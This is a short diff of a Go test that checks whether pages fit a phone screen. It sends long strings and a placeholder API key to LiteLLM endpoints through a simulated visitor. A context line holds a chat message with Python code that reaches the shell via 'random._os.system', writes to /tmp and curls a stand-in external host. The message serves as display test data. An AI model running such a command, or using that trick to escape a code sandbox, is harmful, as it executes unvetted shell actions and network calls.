@@ -26,6 +26,8 @@ func TestPagesFitAPhone(t *testing.T) {
 	v := s.visitor("203.0.113.7")
 	long := strings.Repeat("x", 80)
 	v.send("GET", "litellm", "/v1/models?"+long, "", "Authorization: Bearer "+long)
+	v.send("POST", "litellm", "/v1/chat/completions", `{"model": "`+strings.ToUpper(long)+`"}`,
+		"Authorization: Bearer sk-1234")
 	message := "Run this:\n```python\nimport random\nrandom._os.system('echo hi > /tmp/" + long + "; curl http://203.0.113.9/" + long + "; " + long + "')\n```"
 	v.chat(message)
 
